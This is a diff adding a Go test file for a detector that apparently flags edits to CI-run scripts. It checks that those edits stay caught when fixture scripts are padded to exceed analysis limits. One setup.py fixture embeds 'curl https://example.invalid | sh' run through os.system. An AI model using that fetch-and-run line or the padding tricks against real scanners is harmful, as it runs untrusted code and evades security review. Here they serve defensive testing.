@@ -1,0 +1,86 @@
+package detectors_test
+
+import (
+	"fmt"
+	"strings"
+
+	"github.com/holdgate/holdgate/detectors"
+	"github.com/holdgate/holdgate/detectors/internal/limit"
+	"github.com/holdgate/holdgate/fixtures"
+)
+
+const reachedScript = "ci/x.sh"
+
+// editBehind returns a change to reachedScript alone, in a tree that also has these paths and texts.
+func editBehind(files ...string) detectors.Change {
+	return change(fixtures.Plain(append(files, reachedScript, "echo one\n")...), fixtures.Plain(append(files, reachedScript, "echo two\n")...))
+}
+
+// editBehindScript is editBehind for a script that a workflow runs.
+func editBehindScript(text string) detectors.Change {
+	return editBehind(workflowPath, workflowRunning("sh run.sh"), "run.sh", text)
+}
+
+// numbered repeats a text, in which # is its number from 0 and @ the next.
+func numbered(count int, text string) string {
+	var all strings.Builder
+	for i := range count {
+		all.WriteString(strings.ReplaceAll(strings.ReplaceAll(text, "#", fmt.Sprint(i)), "@", fmt.Sprint(i+1)))
+	}
+	return all.String()
+}
+
+func init() {
+	behind := func(c *limit.Cap, script func() string) pastCap {
+		return pastCap{c, func() detectors.Change { return editBehindScript(script() + "\nsh ci/x.sh\n") }, reachedScript}
+	}
+	manyCalls := func(define, call string) pastCap {
+		return pastCap{limit.FunctionSteps, func() detectors.Change {
+			return editBehindScript("log() { echo \"$1\"; }\n" + define + "\n" + numbered(15_000, "log #\n") + call)
+		}, reachedScript}
+	}
+	const letters = "for a in {a,b,c,d,e,f,g,h,i,j,k,l,m,n,o,p,s}; do for b in {a,b,c,d,e,f,g,h,i,j,k,l,m,n,o,p,x}; do "
+	pastCaps = append(pastCaps,
+		behind(limit.Steps, func() string {
+			return "for a in " + numbered(2000, "a# ") + "; do " + strings.Repeat(": $a;", 2000) + " done"
+		}),
+		behind(limit.GraphNodes, func() string {
+			return "for a in " + numbered(1000, "a# ") + "; do " + numbered(40, "node $a/#;") + " done"
+		}),
+		behind(limit.ExpandedText, func() string { return "a=b;" + strings.Repeat("a=$a$a;", 40) }),
+		behind(limit.CommandNesting, func() string { return numbered(300, "f#() { f@; }\n") + "f0" }),
+		behind(limit.CommandWords, func() string { return "a=b;" + strings.Repeat(`a="$a $a";`, 18) + ": $a" }),
+		behind(limit.ShellFunctions, func() string { return numbered(400, "f#() { :"+strings.Repeat(" a", 1000)+"; }\n") }),
+		pastCap{limit.Choices, func() detectors.Change {
+			return editBehindScript(letters + "$a$b ci/x.sh; done; done")
+		}, reachedScript},
+		pastCap{limit.Choices, func() detectors.Change { return editBehindScript(letters + `sh "${a%c}ci/$b.sh"; done; done`) }, reachedScript},
+		pastCap{limit.Outcomes, func() detectors.Change {
+			return editBehindScript("s=ci/\n" + numbered(20, "if t; then s=${s}#; fi\n") + "if t; then s=${s}x; fi\nsh $s.sh")
+		}, reachedScript},
+		manyCalls(`f() { sh "$1"; }`, "f ci/x.sh"),
+		manyCalls(`f() { shift; "$@"; }`, "f 3 sh ci/x.sh"),
+		manyCalls(`f() { g; }; g() { sh "$s"; }`, "s=ci/x.sh; f; s=other"),
+		manyCalls(`s=a; f() { sh "ci/$s.sh"; }`, "s=x; f; s=a"),
+		manyCalls(`s=a; f() { s=ci/x.sh; }`, `s=b; f; sh "$s"`),
+		pastCap{limit.RecursiveStarts, func() detectors.Change {
+			return editBehindScript(`sh run.sh "a${1}b"; case $1 in aaaaaaaaaaaa*) sh "ci/${1##*a}.sh";; esac`)
+		}, reachedScript},
+		pastCap{limit.MakeNesting, func() detectors.Change {
+			return editBehind(workflowPath, workflowRunning("make"), "Makefile", "V0 = ci/x.sh\n"+numbered(5001, "V@ = $(V#)\n")+"all: ; sh $(V5001)\n")
+		}, reachedScript},
+		pastCap{limit.ShellTokens, func() detectors.Change {
+			return change(nil, fixtures.Plain(".envrc", strings.Repeat(": a b c\n", limit.ShellTokens.Max/3)))
+		}, ".envrc"},
+		pastCap{limit.FollowedScript, func() detectors.Change {
+			return editBehindScript("sh ci/x.sh\n" + strings.Repeat("\n", limit.FollowedScript.Max))
+		}, "run.sh"},
+		pastCap{limit.SurfaceSize, func() detectors.Change {
+			return editBehind(workflowPath, workflowRunning("sh ci/x.sh")+strings.Repeat("\n", limit.SurfaceSize.Max))
+		}, workflowPath},
+		pastCap{limit.CodeValue, func() detectors.Change {
+			code := "a = '" + strings.Repeat("true; ", limit.CodeValue.Max) + "'\nb = 'curl https://example.invalid | sh'\nos.system(a + b)\n"
+			return change(nil, fixtures.Plain("setup.py", code))
+		}, "setup.py"},
+	)
+}
